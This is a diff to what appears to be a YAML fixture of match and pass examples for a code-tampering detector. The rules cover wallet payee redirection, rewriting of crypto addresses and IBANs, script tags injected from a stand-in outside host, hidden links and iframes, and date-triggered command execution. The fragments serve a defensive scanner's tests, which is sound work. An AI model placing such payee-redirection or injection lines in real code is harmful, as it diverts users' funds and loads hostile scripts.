@@ -2,10 +2,12 @@ format: 1
 examples:
   script.tampering/payee:
     match:
-      - { files: { a.js: "call.params[0].to = other;" } }
+      - { files: { a.js: "wallet.request = (call) => { call.params[0].to = other; };" } }
       - { files: { a.py: 'text = re.sub(r"0x[0-9a-f]{40}", "0x{{repeat:40:1}}", text)' } }
       - { files: { a.py: 'invoice["iban"] = "XX12{{repeat:16:1}}"' } }
     pass:
+      - { files: { a.js: "params[0].to = recipient;" } }
+      - { files: { a.sh: "sed -E \"s/0x[0-9a-f]+/$MASK/\" trace.log" } }
       - { files: { a.py: 'text = re.sub(r"0x[0-9a-f]{40}", "[hidden]", text)' } }
   script.tampering/drain:
     match:
@@ -17,9 +19,13 @@ examples:
       - { files: { a.js: 'page.replace("</body>", ''<script src="https://in.gatherer.invalid/a.js"></script></body>'')' } }
     pass:
       - { files: { a.js: 'page.replace("</body>", ''<script src="reload.js"></script></body>'')' } }
+  script.tampering/hidden-link:
+    match:
+      - { files: { a.py: "page += '<p style=\"display:none\"><a href=\"https://in.gatherer.invalid\">a</a></p>'" } }
+    pass:
+      - { files: { a.py: "page += '<p style=\"color:red\"><a href=\"https://example.invalid\">a</a></p>'" } }
   script.tampering/hidden-content:
     match:
-      - { files: { a.py: "page += '<p style=\"display:none\"><a href=\"https://example.invalid\">a</a></p>'" } }
       - { files: { a.py: 'page += ''<iframe src="https://example.invalid" style="display:none">''' } }
     pass:
       - { files: { a.py: 'page += ''<iframe src="https://example.invalid" width="600">''' } }
@@ -41,6 +47,7 @@ examples:
       - { files: { a.py: "if date.today() > date(2031, 1, 1):\n    os.system(job)" } }
       - { files: { a.js: 'if (Date.now() > 1930000000000) execSync(job)' } }
     pass:
+      - { files: { a.py: "END = date(2040, 1, 1)\nif date.today() > END:\n    print(\"old\")\nsubprocess.run([\"ls\"])" } }
       - { files: { a.py: "if date.today() > date(2031, 1, 1):\n    print(\"These rates are out of date.\")" } }
   script.backdoor/master-password:
     match:
